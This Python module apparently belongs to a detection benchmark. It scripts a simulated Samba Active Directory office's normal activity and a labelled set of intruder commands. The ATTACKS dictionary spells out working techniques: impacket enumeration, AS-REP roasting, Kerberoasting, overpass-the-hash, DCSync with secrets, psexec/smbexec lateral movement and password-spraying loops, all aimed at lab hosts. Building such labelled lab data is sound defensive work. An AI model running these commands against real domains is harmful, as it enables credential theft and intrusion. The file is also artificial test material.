"""What the lab's hosts do: an office's day, and an intruder's techniques."""

import random
from collections.abc import Iterator
from typing import NamedTuple

from benchmarks.domain_lab.domain import BASE, PASSWORD, SERVICES, STAFF, USERS
from benchmarks.domain_lab.network import ADDRESSES, DOMAIN

INTRUDER = "ws5"
_DC, _FILES, _DC_ADDRESS = f"dc1.{DOMAIN}", f"files.{DOMAIN}", ADDRESSES["dc1"]
_TICKET = "-N --use-krb5-ccache=/run/tickets"
_SEARCH = f"ldapsearch -Q -LLL -N -Y GSSAPI -O maxssf=1 -H ldap://{_DC}"
_SIMPLE_SEARCH = f"ldapsearch -x -H ldap://{_DC} -D eli@{DOMAIN} -w {PASSWORD} -b {BASE}"
_SSH = "ssh -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null"
_LOGIN = f"sshpass -p {PASSWORD} {_SSH}"
_IMPACKET = "/usr/bin/python3 /usr/share/doc/python3-impacket/examples"
_USER, _ADMIN = f"{DOMAIN}/eli:{PASSWORD}", f"{DOMAIN}/ops:{PASSWORD}"
# The header of a Windows program, and nothing that could run.
_PROGRAM = (
    r"{ printf 'MZ'; head -c 58 /dev/zero; printf '\x40\0\0\0PE\0\0'; head -c 300000 /dev/zero; }"
    " > setup.exe"
)
_POLICY = (
    f"net ads lookup -S {_DC}; {_SEARCH} -b '' -s base\n"
    f"{_SEARCH} -b {BASE} -s base gPLink gPOptions\n"
    f"{_SEARCH} -b CN=Policies,CN=System,{BASE} objectClass=groupPolicyContainer flags\n"
    f"smbclient {_TICKET} //{_DC}/sysvol -c "
    f"'get {DOMAIN}/Policies/{{31B2F340-016D-11D2-945F-00C04FB984F9}}/GPT.INI /dev/null'"
)


class Scene(NamedTuple):
    hour: float
    host: str
    script: str


def _kinit(user: str, password: str = PASSWORD) -> str:
    return f"echo {password} | kinit {user}"


def ordinary_day(seed: int) -> list[Scene]:
    chance = random.Random(seed)
    desks = (it for n, user in enumerate(USERS, 1) for it in _desk(f"ws{n}", user, chance))
    return sorted([*desks, *_administration(chance), *_jobs()])


def _desk(host: str, user: str, chance: random.Random) -> Iterator[Scene]:
    arrival = chance.uniform(7.5, 9.5)
    mistyped = f"{_kinit(user, 'mistyped')} || true\n" * chance.choice([0, 0, 1, 3])
    yield Scene(
        arrival,
        host,
        f"{mistyped}{_kinit(user)}\n{_POLICY}\n"
        f"{_SEARCH} -b {BASE} '(sAMAccountName={user})' memberOf homeDirectory\n"
        f"rpcclient {_TICKET} {_DC} -c 'lsaquery; lookupnames {user}; enumdomains; "
        f"queryuser {user}; getdompwinfo; enumtrust'\n"
        f"rpcclient {_TICKET} 'ncacn_ip_tcp:{_DC}[seal]' -c 'dscracknames {user}' || true",
    )
    for refresh in range(1, 5):
        yield Scene(arrival + 1.75 * refresh + chance.uniform(0, 0.5), host, _POLICY)
    yield Scene(arrival + chance.uniform(0.2, 3), host, f"smbclient {_TICKET} -L {_FILES}")
    for _ in range(6):
        login = chance.choice([_TICKET, f"--use-kerberos=off -U 'LAB/{user}%{PASSWORD}'"])
        yield Scene(
            arrival + chance.uniform(0.1, 8),
            host,
            f"seq {chance.randrange(10**3, 10**5)} > notes.txt; smbclient {login} //{_FILES}/team "
            f"-c 'ls; get plan.txt /dev/null; put notes.txt {user}.txt'",
        )


def _administration(chance: random.Random) -> Iterator[Scene]:
    tasks = (
        f"{_kinit('ops')}\n{_POLICY}",
        f"rpcclient {_TICKET} {_DC} -c 'enumdomusers; enumdomgroups; querygroupmem 512'",
        f"{_SEARCH} -b {BASE} '(objectClass=user)' sAMAccountName lastLogon userAccountControl",
        f"rpcclient {_TICKET} {_FILES} -c 'netshareenumall; netsessenum' || true",
        f"net rpc service list -S {_FILES} -U ops%{PASSWORD}\n"
        f"net rpc registry enumerate 'HKLM\\Software' -S {_FILES} -U ops%{PASSWORD}",
        f"{_PROGRAM}; smbclient -U ops%{PASSWORD} '//{_FILES}/ADMIN$' -c 'put setup.exe'\n"
        f"net rpc service create agent agent 'C:\\setup.exe' -S {_FILES} -U ops%{PASSWORD} || true",
        f"{_LOGIN} ops@app 'seq 9000'",
        f"for it in ws1 ws2 app; do {_LOGIN} ops@$it 'seq 5000'; done",
    )
    for hour, task in enumerate(tasks, 8):
        yield Scene(hour + chance.uniform(0, 0.9), "admin", task)


def _jobs() -> Iterator[Scene]:
    """Replication in both directions, and a backup that logs in once for each folder."""
    for hour in range(0, 24, 2):
        to, source = ("dc2", "dc1") if hour % 4 else ("dc1", "dc2")
        pull = f"samba-tool drs replicate {to} {source} {BASE} --local -P"
        yield Scene(hour + 0.01, to, pull)
    copy = f"sshpass -p {PASSWORD} rsync -e '{_SSH}' /srv/team/plan.txt ops@app:"
    yield Scene(23, "files", f"for it in $(seq 30); do {copy}; done")


def _each(names: tuple[str, ...] | list[str], command: str) -> str:
    return f"for it in {' '.join(names)}; do {command}; done"


_GUESSES = [f"Winter{year}" for year in range(2000, 2020)]
# The kind that each should raise, and what the intruder runs. Samba starts no service.
ATTACKS = {
    "list-accounts": ("discovery", f"{_IMPACKET}/samrdump.py {_USER}@{_DC}"),
    "cycle-sids": ("discovery", f"{_IMPACKET}/lookupsid.py {_USER}@{_DC} 12000"),
    "dump-endpoints": ("discovery", f"{_IMPACKET}/rpcdump.py {_DC}"),
    "find-delegation": ("discovery", f"{_SIMPLE_SEARCH} 'msDS-AllowedToDelegateTo=*'"),
    "list-directory": (
        "discovery",
        _each(
            ["user", "group", "computer", "trustedDomain"],
            f"{_SIMPLE_SEARCH} objectClass=$it",
        ),
    ),
    "null-session": (
        "discovery",
        f"rpcclient -U % {_DC} -c 'enumdomusers; enumdomgroups; querydispinfo; netshareenum'",
    ),
    "find-sessions": (
        "discovery",
        _each(
            ["dc1", "dc2", "files"],
            f"rpcclient -U eli%{PASSWORD} $it -c 'netsessenum; wkssvc_enumerateusers'",
        ),
    ),
    "kerberoast": (
        "credential_attack",
        f"{_SIMPLE_SEARCH} 'servicePrincipalName=*'\n{_kinit('eli')}\n"
        f"kvno -e rc4-hmac {' '.join(SERVICES.values())}",
    ),
    "asrep-roast": (
        "credential_attack",
        f"{_each(STAFF[4:8], 'echo $it')} > names\n"
        f"{_IMPACKET}/GetNPUsers.py -no-pass -usersfile names -dc-ip {_DC_ADDRESS} {DOMAIN}/",
    ),
    "overpass-the-hash": (
        "credential_attack",
        f"hash=$(printf {PASSWORD} | iconv -t utf-16le | openssl md4 -provider legacy -r)\n"
        f"{_IMPACKET}/getTGT.py -hashes :${{hash%% *}} -dc-ip {_DC_ADDRESS} {DOMAIN}/ops",
    ),
    "dcsync": (
        "credential_attack",
        f"samba-tool drs clone-dc-database {DOMAIN} --server {_DC} -U ops%{PASSWORD} "
        "--targetdir copy --include-secrets",
    ),
    "save-hives": (
        "credential_attack",
        f"net rpc registry save 'HKLM\\Software' 'C:\\hive' -S {_FILES} -U ops%{PASSWORD}",
    ),
    "service": (
        "lateral_movement",
        f"{_PROGRAM}; {_IMPACKET}/psexec.py -file setup.exe {_ADMIN}@{_FILES}",
    ),
    "smbexec": ("lateral_movement", f"{_IMPACKET}/smbexec.py {_ADMIN}@{_FILES}"),
    "encrypted": ("lateral_movement", f"{_IMPACKET}/smbexec.py {_ADMIN}@{ADDRESSES['dc2']}"),
    "copy-program": (
        "lateral_movement",
        f"{_PROGRAM}; smbclient -U ops%{PASSWORD} '//{_FILES}/C$' -c 'put setup.exe Windows/a.dat'",
    ),
    "spray-kerberos": (
        "brute_force",
        f"{_each(STAFF, _kinit('$it', 'Winter2024'))}; {_kinit('svc-web')}",
    ),
    "guess-names": ("brute_force", _each(_GUESSES, _kinit("$it"))),
    "guess-smb": (
        "brute_force",
        _each([*_GUESSES, PASSWORD], f"smbclient --use-kerberos=off -U ben%$it -L {_FILES}"),
    ),
    "guess-ldap": (
        "brute_force",
        _each(_GUESSES, f"ldapwhoami -x -H ldap://{_DC} -D chen@{DOMAIN} -w $it"),
    ),
    "guess-ssh": (
        "brute_force",
        _each([*_GUESSES[:14], PASSWORD], f"sshpass -p $it {_SSH} ops@app true"),
    ),
}
# Only a baseline tells these from an administrator's work.
NEW_TO_THE_BASELINE = {"ssh-hop": ("lateral_movement", f"{_LOGIN} ops@ws1 'seq 9000'")}
